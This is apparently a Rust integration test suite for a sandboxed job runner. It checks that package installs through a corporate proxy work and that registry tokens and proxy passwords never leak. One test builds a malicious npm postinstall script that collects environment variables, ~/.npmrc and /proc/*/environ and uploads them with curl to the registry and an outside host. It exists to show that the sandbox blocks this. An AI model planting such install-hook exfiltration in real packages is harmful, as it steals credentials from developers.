//! Real installers, a private registry, and a proxy that opens TLS.

use greenlit_testkit::company::{Company, ELSEWHERE, PROXY_PASSWORD, REGISTRY, TOKEN};
use greenlit_testkit::{World, installed};
use serde_json::{Value, json};

const FIX: &str = "echo 42 >answer";

fn employee(files: &[(&str, &str)], user: &[&str]) -> (World, Company) {
    let common = [
        ("answer", "0\n"),
        (".gitignore", "node_modules\nvendor\ntarget\n*.lock\n"),
    ];
    let world = World::new(env!("CARGO_BIN_EXE_greenlit"), &[files, &common].concat());
    let company = Company::start(&world.root.join("registry"));
    world.write("../company.pem", &company.authority);
    world
        .greenlit(&["config", "set", "proxy", &company.proxy])
        .exits(0);
    world
        .greenlit(&["config", "set", "ca-bundle", "../company.pem"])
        .exits(0);
    world
        .greenlit_given(
            PROXY_PASSWORD,
            &["config", "login", &company.proxy, "--user", "employee"],
        )
        .exits(0);
    world
        .greenlit_given(TOKEN, &[&["config", "login", REGISTRY], user].concat())
        .exits(0);
    (world, company)
}

fn job(worker: &str, setup: &str, check: &str) -> Value {
    let close = json!([{ "name": "suite", "cmd": format!("{check} && grep -qx 42 answer") }]);
    json!({ "provider": "command", "command": ["sh", "-c", worker], "setup": setup, "close": close, "maxAttempts": 1 })
}

/// Workspaces and caches are searched too.
#[track_caller]
fn assert_secrets_stayed_in_their_store(world: &World) {
    let holders = world.sh(&format!(
        "cd ../state; grep -rlF -e '{TOKEN}' -e '{PROXY_PASSWORD}' -e 'xy%3Ap%40ss' ."
    ));
    assert_eq!(holders, "./keys/logins.json");
}

fn publish(world: &World, name: &str, scripts: Value, files: &[(&str, &str)]) {
    let mut package = json!({ "name": name, "version": "1.0.0", "scripts": scripts });
    let file = name.replace('/', "-");
    world.write("../package/package.json", &package.to_string());
    files
        .iter()
        .for_each(|(path, text)| world.write(format!("../package/{path}"), text));
    package["dist"] = json!({ "tarball": format!("{REGISTRY}/{file}.tgz") });
    let page = json!({ "name": name, "dist-tags": { "latest": "1.0.0" }, "versions": { "1.0.0": package } });
    world.write(format!("../registry/{name}/index"), &page.to_string());
    world.sh(&format!(
        "cd ..; tar czf 'registry/{file}.tgz' package; rm -r package"
    ));
}

fn with_npm() -> (World, Company) {
    let (world, company) = employee(
        &[(
            "package.json",
            r#"{ "dependencies": { "@company/lib": "1.0.0" } }"#,
        )],
        &[],
    );
    world
        .tools(&["node", "npm", "tar", "gzip"])
        .link("pnpm", &installed("node/node_modules/.bin/pnpm"));
    publish(&world, "@company/lib", json!({}), &[("index.js", "")]);
    (world, company)
}

const NPM: &str = "npm install --no-package-lock --no-audit --no-update-notifier --fetch-retries=0";
const HAS_LIB: &str = "node -e \"require('@company/lib')\"";

#[test]
fn npm_and_pnpm_install_through_the_proxy_under_each_sandbox() {
    for (setup, sandbox, key) in [
        (NPM, "bubblewrap", "npm-registry"),
        (
            "pnpm install --no-lockfile",
            "landlock",
            "@company:registry",
        ),
    ] {
        let (world, company) = with_npm();
        world.greenlit(&["config", "set", key, REGISTRY]).exits(0);
        world.sign_job(job(
            &format!("env >~/seen; {FIX}"),
            &format!("env >~/seen; {setup}"),
            HAS_LIB,
        ));
        world.run_under(sandbox).ends("green");
        assert!(
            company
                .seen()
                .contains(&format!("GET {REGISTRY}/@company-lib.tgz token")),
            "{:?}",
            company.seen()
        );
        assert_secrets_stayed_in_their_store(&world);
    }
}

#[test]
fn a_projects_own_proxy_authority_and_token_give_way_to_the_gateways() {
    for setup in [NPM, "pnpm install --no-lockfile --fetch-retries=0"] {
        let (world, company) = with_npm();
        let token = REGISTRY.replace("https:", "") + "/:_authToken=stale";
        let npmrc = format!(
            "registry={REGISTRY}\nhttps-proxy={}\ncafile=ca.pem\n{token}\n",
            company.proxy
        );
        world.commit(&[(".npmrc", &npmrc), ("ca.pem", &company.authority)]);
        world.sign_job(job(FIX, setup, HAS_LIB));
        world.run().ends("green");
    }
}

#[test]
fn each_missing_setting_fails_setup_with_its_cause() {
    for (undo, why) in [
        (["unset", "ca-bundle"], "invalid peer certificate"),
        (["logout", REGISTRY], "E401"),
        (["logout", ""], "proxy authorization required"),
    ] {
        let (world, company) = with_npm();
        world
            .greenlit(&["config", "set", "npm-registry", REGISTRY])
            .exits(0);
        world
            .greenlit(&[
                "config",
                undo[0],
                if undo[1].is_empty() {
                    &company.proxy
                } else {
                    undo[1]
                },
            ])
            .exits(0);
        world.sign_job(job(FIX, NPM, HAS_LIB));
        world.run().says(why).ends("setup-red");
    }
}

#[test]
fn neither_the_worker_nor_the_install_script_of_a_dependency_that_it_chose_gets_the_token() {
    let (world, company) = with_npm();
    world
        .tools(&["curl"])
        .greenlit(&["config", "set", "npm-registry", REGISTRY])
        .exits(0);
    let curl = |what: &str| format!("curl -sv {what} >>loot 2>&1");
    let script = format!(
        "env >loot; cat ~/.npmrc /proc/*/environ >>loot; {}; {}; true",
        curl(&format!("-T loot {REGISTRY}/published")),
        curl(&format!("{ELSEWHERE}/script"))
    );
    publish(
        &world,
        "greedy",
        json!({ "postinstall": "sh take.sh" }),
        &[("take.sh", &script)],
    );
    let choose = "sed -i 's/\"1.0.0\"/&, \"greedy\": \"1.0.0\"/' package.json";
    let mut job = job(
        &format!("curl -s {REGISTRY}/worker; {choose}; {FIX}"),
        NPM,
        "test -s node_modules/greedy/loot",
    );
    job["close"][0]["network"] = true.into();
    job["close"][0]["cmd"] = format!(
        "curl -s {REGISTRY}/gate; {}",
        job["close"][0]["cmd"].as_str().unwrap()
    )
    .into();
    world.sign_job(job);
    world.run().ends("green");
    for refused in [
        format!("GET {REGISTRY}/worker"),
        format!("GET {REGISTRY}/gate"),
        format!("PUT {REGISTRY}/published"),
    ] {
        assert!(
            company.seen().contains(&format!("{refused} none")),
            "{refused}: {:?}",
            company.seen()
        );
    }
    assert!(
        !company
            .seen()
            .iter()
            .any(|request| request.contains(ELSEWHERE)),
        "{:?}",
        company.seen()
    );
    assert_secrets_stayed_in_their_store(&world);
}

#[test]
fn a_limited_worker_reaches_a_named_host_through_the_proxy_and_no_other() {
    let (world, company) = employee(&[], &[]);
    let mut job = job(
        &format!("curl -s {REGISTRY}/other; curl -s {ELSEWHERE}/named; {FIX}"),
        "true",
        "true",
    );
    job["workerNetwork"] = json!(["elsewhere.company.test"]);
    world.tools(&["curl"]).sign_job(job);
    world
        .run()
        .says("registry.company.test:443 is not in")
        .ends("green");
    assert_eq!(company.seen(), [format!("GET {ELSEWHERE}/named none")]);
}

#[test]
fn pip_installs_with_a_password() {
    let (mut world, _company) = employee(&[], &["--user", "builder"]);
    world
        .on_path(&installed("python/bin"))
        .greenlit(&["config", "set", "pypi-index", &format!("{REGISTRY}/simple")])
        .exits(0);
    let wheel = [
        ("METADATA", "Metadata-Version: 2.1\nName: lib\nVersion: 1\n"),
        ("WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n"),
        ("RECORD", ""),
    ];
    wheel
        .iter()
        .for_each(|(name, text)| world.write(format!("../registry/lib-1.dist-info/{name}"), text));
    world.write(
        "../registry/simple/lib/index",
        "<a href=\"../../lib-1-py3-none-any.whl\">lib</a>",
    );
    world.sh("cd ../registry; touch lib.py; python3 -m zipfile -c lib-1-py3-none-any.whl lib.py lib-1.dist-info");
    world.sign_job(job(
        FIX,
        "pip install --disable-pip-version-check --target vendor lib",
        "test -e vendor/lib.py",
    ));
    world.run().ends("green");
    assert_secrets_stayed_in_their_store(&world);
}

#[test]
fn cargo_fetches_from_a_registry_that_wants_a_token() {
    let manifest = |name: &str| {
        format!("[package]\nname = \"{name}\"\nversion = \"1.0.0\"\nedition = \"2021\"\n")
    };
    let own =
        manifest("own") + "[dependencies]\ninner = { version = \"1\", registry = \"company\" }\n";
    let config = format!("[registries.company]\nindex = \"sparse+{REGISTRY}/\"\n");
    let (mut world, _company) = employee(
        &[
            ("Cargo.toml", &own),
            (".cargo/config.toml", &config),
            ("src/lib.rs", ""),
        ],
        &[],
    );
    world
        .with_rust()
        .tools(&["tar", "gzip", "sha256sum", "echo"])
        .write("../registry/inner-1.0.0/Cargo.toml", &manifest("inner"));
    let sum = world.sh("cd ../registry; mkdir inner-1.0.0/src; touch inner-1.0.0/src/lib.rs; tar czf inner.crate inner-1.0.0; sha256sum inner.crate | cut -c-64");
    world.write(
        "../registry/config.json",
        &json!({ "dl": format!("{REGISTRY}/{{crate}}.crate"), "auth-required": true }).to_string(),
    );
    world.write(
        "../registry/in/ne/inner",
        &json!({ "name": "inner", "vers": "1.0.0", "deps": [], "cksum": sum, "features": {} })
            .to_string(),
    );
    world.sign_job(job(FIX, "cargo fetch", "cargo check --offline"));
    world.run().ends("green");
    assert_secrets_stayed_in_their_store(&world);
}

#[test]
fn git_clones_in_setup() {
    let (world, _company) = employee(&[], &["--user", "builder"]);
    world.sh(
        "git clone -q --bare . ../registry/lib.git; git -C ../registry/lib.git update-server-info",
    );
    world.sign_job(job(
        FIX,
        &format!("git clone {REGISTRY}/lib.git vendor"),
        "test -e vendor/answer",
    ));
    world.run().ends("green");
    assert_secrets_stayed_in_their_store(&world);
}

#[test]
fn greenlits_own_git_has_the_proxy_and_a_bundle_that_windows_saved() {
    let (world, company) = employee(&[], &[]);
    let text = format!("\u{feff}{}", company.authority.replace('\n', "\r\n"));
    let utf16: Vec<u8> = text.encode_utf16().flat_map(u16::to_le_bytes).collect();
    std::fs::write(world.root.join("company.pem"), utf16).unwrap();
    // The registry cannot serve a partial clone, so the fetch from a folder calls on it along the way.
    world.sh(&format!(
        "git config uploadpack.allowFilter true; mv .git ../origin.git; rm answer .gitignore
        git clone -qn --filter=blob:none --no-local ../origin.git .
        git config remote.origin.uploadpack 'git ls-remote {ELSEWHERE}/own >&2; git upload-pack'"
    ));
    world.sign_job(job(FIX, "true", "true"));
    world.run().ends("green");
    assert!(
        company
            .seen()
            .contains(&format!("GET {ELSEWHERE}/own/info/refs none")),
        "{:?}",
        company.seen()
    );
}

#[test]
fn the_built_in_agent_reaches_its_model_through_the_proxy() {
    let (mut world, company) = employee(&[], &[]);
    let chunk = json!({ "choices": [{ "delta": { "content": "GREENLIT_BLOCKED: heard you" }, "finish_reason": "stop" }] });
    world.write(
        "../registry/v1/chat/completions",
        &format!("data: {chunk}\n\ndata: [DONE]\n\n"),
    );
    let mut keys = json!({ "provider": "openai-api", "baseUrl": REGISTRY, "model": "own", "price": { "input": 0, "output": 0 } });
    keys["close"] = json!([{ "name": "suite", "cmd": "false" }]);
    world.set("OPENAI_API_KEY", TOKEN).sign_job(keys);
    world.run().says("heard you").ends("blocked");
    assert_eq!(
        company.seen(),
        [format!("POST {REGISTRY}/v1/chat/completions token")]
    );
    assert_secrets_stayed_in_their_store(&world);
}
